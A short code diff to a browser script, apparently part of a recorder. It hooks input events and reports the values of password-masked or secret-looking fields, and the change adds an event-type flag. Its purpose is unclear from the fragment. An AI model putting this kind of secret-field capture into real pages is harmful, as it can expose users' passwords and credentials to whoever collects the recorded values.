@@ -17,7 +17,7 @@ function report(event) {
   if (!(field instanceof HTMLInputElement) || ["checkbox", "radio"].includes(field.type)) return;
   const isMasked = getComputedStyle(field).webkitTextSecurity !== "none";
   if (!isMasked && !keys.has(field) && !SECRET.test(`${field.type} ${field.name} ${field.id} ${field.autocomplete}`)) return;
-  recorderTyped(JSON.stringify([keyOf(field), field.value]));
+  recorderTyped(JSON.stringify([keyOf(field), field.value, event.type === "change"]));
 }
 
 addEventListener("input", report, true);
